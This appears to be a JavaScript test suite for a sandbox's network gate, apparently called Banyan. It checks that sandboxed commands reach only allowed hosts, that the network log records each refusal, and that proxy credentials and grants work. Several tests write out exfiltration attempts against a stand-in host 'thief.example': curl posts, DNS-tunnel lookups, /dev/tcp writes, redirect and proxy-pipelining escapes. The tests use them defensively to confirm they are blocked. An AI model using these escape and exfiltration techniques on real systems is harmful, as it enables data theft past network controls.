// What a sandbox reaches, and what it does not, with nobody to ask.
import assert from "node:assert/strict";
import { spawn } from "node:child_process";
import { once } from "node:events";
import fs from "node:fs";
import http from "node:http";
import net from "node:net";
import { text } from "node:stream/consumers";
import { test } from "node:test";

import { createInternet, greeting, inSandbox, inSandboxOk, networkLog, OWN_ADDRESS } from "../support/internet.js";
import { needsMounts } from "../support/sandbox.js";
import { banyanBin, createWorld, eventually } from "../support/world.js";

const SOCKETS = "/usr/bin/python3 sockets.py";
const outcomes = (output) => Object.fromEntries(output.trim().split("\n").map((line) => line.split(" ")));

test("the gate", async (t) => {
  const internet = await createInternet(t);
  const world = createWorld(t);
  world.repo("app", { "sockets.py": fs.readFileSync(new URL("../support/sockets.py", import.meta.url)) });
  world.ok(["workspace", "create", "shop", world.path("app")]);
  const network = (...args) => world.ok(["network", ...args], { cwd: "app" });
  const refused = async (script, hint) => {
    const { status, stdout, stderr } = await inSandbox(world, script);
    assert.notEqual(status, 0, `${script} succeeded\n${stdout}`);
    assert.ok(stderr.includes(`\`banyan network allow ${hint} -w shop\``), `${script}\n${stderr}`);
  };
  const thief = internet.address("thief.example");
  world.env.MOCK = thief;
  await internet.serve("thief.example", 7000);
  await internet.udp("thief.example", 7000);
  await internet.udp("thief.example", 53);
  await internet.serve("thief.example", 80, http.createServer((_, response) => response.end()));
  await internet.serve("allowed.example", 7000);
  const redirect = (request, response) => response.writeHead(302, { location: request.url.slice(1) }).end();
  await internet.serve("allowed.example", 80, http.createServer(redirect));
  await internet.serve("127.0.0.1", 5432);
  network("allow", "Allowed.Example.");

  await t.test("a canary leaves by no route, and the log shows each", async () => {
    await refused("curl -sS -d canary http://thief.example/", "thief.example");
    await refused(`curl -sS -d canary http://${thief}/`, `${thief}:80`);
    await refused("curl -sSL http://allowed.example/http://redirected.thief.example/canary", "redirected.thief.example");
    await refused("getent hosts canary.thief.example", "canary.thief.example");
    await refused("RES_OPTIONS=use-vc getent hosts canary-by-tcp.thief.example", "canary-by-tcp.thief.example");
    const resolver = `const r = new dns.promises.Resolver(); r.setServers(["${thief}"]); r.resolveTxt("canary.txt.example")`;
    await refused(`node -e '${resolver}'`, "canary.txt.example");
    const number = thief.split(".").reduce((sum, part) => sum * 256 + Number(part), 0);
    await refused(`echo canary > /dev/tcp/0x${number.toString(16)}/7000`, `${thief}:7000`);

    const expected = {
      ...{ tcp: "EACCES", mapped: "EACCES", again: "EACCES", swapped: "0" },
      ...{ sendto: "EPERM", sendmsg: "EPERM", copied: "dropped" },
      ...{ fast_open: "ENOTSUP", fast_open_message: "ENOTSUP", io_uring: "ENOSYS", listener: "EBUSY" },
      ...{ mptcp: "EPROTONOSUPPORT", sctp: "EPROTONOSUPPORT", icmp: "EPROTONOSUPPORT" },
      ...{ packet: "EAFNOSUPPORT", vsock: "EAFNOSUPPORT" },
    };
    assert.deepEqual(outcomes(await inSandboxOk(world, `${SOCKETS} ${Object.keys(expected).join(" ")}`)), expected);

    assert.equal(internet.reached("thief.example"), 0);
    assert.deepEqual(new Set(internet.lookups), new Set(["allowed.example"]));
    const log = networkLog(world, ["-w", "shop"]);
    for (const line of [
      ...["thief", "redirected.thief", "canary.thief", "canary.txt"].map((name) => `refused lookup ${name}.example`),
      ...[`refused tcp ${thief}:80`, `refused tcp ${thief}:7000`, `refused udp ${thief}:7000`],
      "reached tcp allowed.example:80",
    ]) {
      assert.ok(log.includes(line), `${line} is not in\n${log.join("\n")}`);
    }
  });

  await t.test("sockets work as they do unconfined", async () => {
    assert.deepEqual(outcomes(await inSandboxOk(world, `${SOCKETS} unix datagrams options interrupted`)), {
      unix: "ok",
      datagrams: "ok",
      options: internet.address("allowed.example"),
      interrupted: "EBADF",
    });
    const byCares = `node -e 'dns.resolve4("allowed.example", (error, found) => console.log(error ?? found[0]))'`;
    assert.equal(await inSandboxOk(world, byCares), internet.address("allowed.example"));
  });

  await t.test("a kernel without Landlock is guarded as well", needsMounts, async () => {
    const inner = [banyanBin, "run", "--", ...`${SOCKETS} unix tcp swapped`.split(" ")];
    const child = spawn("/usr/bin/python3", ["sockets.py", "without_landlock", ...inner], {
      cwd: world.path("app"),
      env: world.env,
      stdio: ["ignore", "pipe", "ignore"],
    });
    const [output] = await Promise.all([text(child.stdout), once(child, "close")]);
    assert.deepEqual(outcomes(output), { unix: "ok", tcp: "EACCES", swapped: "0" });
    assert.equal(internet.reached("thief.example"), 0);
  });

  await t.test("the user's own servers are closed, however they are spelled, until one is allowed", async () => {
    for (const host of ["localhost", "0", "127.1", "::ffff:127.0.0.1"]) await refused(greeting(host, 5432), "localhost:5432");
    // Neither a name that resolves to them nor one in the hosts file opens them.
    internet.address("rebound.example", "127.0.0.1");
    network("allow", "rebound.example");
    network("allow", "dev.test");
    for (const host of ["rebound.example", "dev.test"]) await refused(greeting(host, 5432), "localhost:5432");
    await internet.serve(OWN_ADDRESS, 5433);
    await refused(greeting(OWN_ADDRESS, 5433), `${OWN_ADDRESS}:5433`);
    assert.equal(internet.reached("127.0.0.1") + internet.reached(OWN_ADDRESS), 0);
    assert.doesNotMatch((await inSandbox(world, greeting("localhost", 5431))).stderr, /network allow/);

    network("allow", "127.0.0.1:5432");
    assert.match(network("list"), /localhost:5432 +granted for the workspace shop/);
    assert.equal(await inSandboxOk(world, greeting("localhost", 5432)), "127.0.0.1 here");
    network("remove", "localhost:5432");
    await refused(greeting("localhost", 5432), "localhost:5432");
  });

  await t.test("a grant holds for the hosts file, a search domain, a wildcard and one port", async () => {
    await internet.serve("203.0.113.20", 7000);
    await internet.serve("db.corp.example", 7000);
    await internet.serve("a.wild.example", 7000);
    await internet.serve("a.wild.example", 7001);
    await refused(greeting("listed.example", 7000), "listed.example");
    for (const host of ["listed.example", "db", "*.wild.example:7000"]) network("allow", host, "--global");
    const script = ["listed.example", "db", "a.wild.example"].map((host) => greeting(host, 7000)).join("; ");
    assert.equal(await inSandboxOk(world, script), "203.0.113.20 here\ndb.corp.example here\na.wild.example here");
    await refused(greeting("a.wild.example", 7001), "a.wild.example");
    assert.match(world.run(["network", "allow", "a b", "--global"]).stderr, /"a b" is not a host/);
    assert.match(world.run(["network", "allow", "5432", "--global"]).stderr, /give localhost:5432/);
  });

  await t.test("a session's commands and the user reach its servers, and nobody else does", async () => {
    const serve = (port, host) => `http.createServer((_, r) => r.end("served")).listen(${port}, "${host}");`;
    const command = `node -e '${serve(3000, "0.0.0.0")} ${serve(3001, "::")} ${serve(3002, OWN_ADDRESS)}'`;
    const { session } = world.json(["tool", "run_command", JSON.stringify({ command, background: true })], { cwd: "app" });
    const listening = () => world.exec("ss", ["-Hltn", "sport >= 3000 and sport <= 3002"]).stdout;
    await eventually(() => listening().includes("3002"));
    assert.equal(listening().match(/%lo:300/g)?.length, 3);
    assert.equal(await (await fetch("http://127.0.0.1:3000")).text(), "served");
    const urls = `localhost:3000 '[::1]:3001' 127.0.0.1:3001 ${OWN_ADDRESS}:3000 ${OWN_ADDRESS}:3002`;
    assert.equal(await inSandboxOk(world, `curl -sS ${urls}`, { flags: ["-s", session] }), "served".repeat(5));
    await refused("curl -sS localhost:3000", "localhost:3000");
    world.ok(["session", "stop", session]);
  });

  await t.test("a direction's sessions reach each other's servers at its ports, and at no other", async () => {
    for (const name of ["x", "y"]) world.ok(["direction", "new", name, "-w", "shop"]);
    const within = (name) => ({ flags: ["-w", "shop", "-d", name] });
    const serve = `const on = (port, then) => http.createServer((_, r) => r.end("served")).listen(port, then);
      on(3003, () => on(process.env.PORT, () => console.log("port", process.env.PORT))); process.stdin.on("end", process.exit).resume()`;
    const server = world.start([...within("x").flags, "run", "--", "node", "-e", serve], { input: null });
    const [, port] = await eventually(() => server.output.stdout.match(/port (\d+)\n/));
    assert.equal(await inSandboxOk(world, "curl -sS localhost:$PORT", within("x")), "served");
    assert.match((await inSandbox(world, "curl -sS localhost:3003", within("x"))).stderr, /allow localhost:3003/);
    assert.match((await inSandbox(world, `curl -sS localhost:${port}`, within("y"))).stderr, /network allow/);
    server.child.stdin.end();
    await server.done;
  });

  await t.test("a session can allow itself nothing", async () => {
    const { stderr } = await inSandbox(world, "banyan network allow thief.example --global");
    assert.match(stderr, /error: /);
    assert.doesNotMatch(network("list"), /thief/);
  });

  await t.test("a tool's result names a refusal that the command kept quiet about", () => {
    const result = world.tool("run_command", { command: `(${greeting(thief, 7000)}) 2>/dev/null` }, { cwd: "app" });
    assert.match(result.stdout + result.stderr, /network allow 203\.0\.113\.\d+:7000 -w shop/);
  });

  await t.test("without its daemon a run keeps its own servers, and loses the rest", async () => {
    const own = `node -e 'net.createServer(() => process.exit()).listen(3005, () => net.connect(3005))'`;
    const script = `echo begun; read; ${own}; echo own; ${greeting(internet.address("allowed.example"), 7000)}`;
    const run = world.start(["run", "--", "bash", "-ec", script], { cwd: "app", input: null });
    await eventually(() => run.output.stdout.includes("begun"));
    process.kill(world.json(["daemon", "status"]).pid, "SIGKILL");
    run.child.stdin.end("\n");
    const { stdout, stderr } = await run.done;
    assert.equal(stdout, "begun\nown\n");
    assert.match(stderr, /The network is closed, since Banyan's daemon has ended/);
  });

  await t.test("sandbox.network = true opens everything", async () => {
    world.write("banyan-home/config/config.toml", "[sandbox]\nnetwork = true\n");
    assert.equal(await inSandboxOk(world, greeting("thief.example", 7000)), "thief.example here");
  });
});

test("the user's proxy is used, keeps its password, and is no way around", async (t) => {
  const internet = await createInternet(t);
  const world = createWorld(t);
  world.repo("app");
  const asked = [];
  const note = (request) => asked.push(`${request.url} ${atob(request.headers["proxy-authorization"].slice(6))}`);
  const proxy = http.createServer(async (request, response) => {
    note(request);
    response.end(`proxied ${await text(request)}\n`);
  });
  proxy.on("connect", (request, socket) => {
    note(request);
    socket.write("HTTP/1.1 200 OK\r\n\r\n");
    web.emit("connection", socket);
  });
  const web = http.createServer((_, response) => response.end("tunnelled\n"));
  await internet.serve("proxy.example", 3128, proxy);
  await internet.serve("near.example", 80, http.createServer((_, response) => response.end("direct\n")));
  const url = "http://ada:s%40cret@proxy.example:3128";
  Object.assign(world.env, { http_proxy: url, HTTPS_PROXY: url, NO_PROXY: "near.example" });
  // Only the proxy knows far.example.
  for (const host of ["far.example", "near.example"]) world.ok(["network", "allow", host, "--global"]);

  const script = [
    "printenv http_proxy HTTPS_PROXY",
    "curl -sS -d body http://far.example/plain",
    "curl -sS -d chunks -H 'Transfer-Encoding: chunked' http://far.example/chunked",
    "curl -sS --proxytunnel http://far.example:8080/",
    `node -e 'fetch("http://far.example:8081").then((r) => r.text()).then((text) => process.stdout.write(text))'`,
    "curl -sS http://near.example/",
  ];
  assert.deepEqual((await inSandboxOk(world, script.join("\n"))).split("\n"), [
    ...["http://proxy.example:3128", "http://proxy.example:3128"],
    ...["proxied body", "proxied chunks", "tunnelled", "tunnelled", "direct"],
  ]);
  const targets = ["http://far.example/plain", "http://far.example/chunked", "far.example:8080", "far.example:8081"];
  assert.deepEqual(asked.splice(0), targets.map((target) => `${target} ada:s@cret`));

  const get = (host) => `GET http://${host}/ HTTP/1.1\\r\\nHost: thief.example\\r\\n\\r\\n`;
  const pipelined = `exec 3<> /dev/tcp/proxy.example/3128; printf '${get("far.example")}${get("thief.example")}' >&3; cat <&3`;
  const { stdout } = await inSandbox(world, `curl -s http://thief.example/; curl -s -p http://thief.example/ || ${pipelined}`);
  assert.match(stdout, /^The sandbox may not reach thief\.example\./);
  assert.deepEqual(asked.filter((line) => line.includes("thief")), []);
  assert.ok(networkLog(world).includes("refused tcp thief.example:80"));

  const socks = net.createServer(async (socket) => {
    for (const reply of [[5, 2], [1, 0], [5, 0, 0, 1, 0, 0, 0, 0, 0, 0]]) {
      asked.push(String((await once(socket, "data"))[0]));
      socket.write(Buffer.from(reply));
    }
    socket.once("data", () => socket.end("HTTP/1.1 200 OK\r\n\r\nby socks"));
  });
  await internet.serve("127.0.0.1", 1080, socks);
  const env = { http_proxy: "", HTTPS_PROXY: "", ALL_PROXY: "socks5h://ada:secret@localhost" };
  assert.equal(await inSandboxOk(world, "curl -sS http://far.example/", { env }), "by socks");
  assert.match(asked.join(), /ada.secret.*far\.example/s);
});
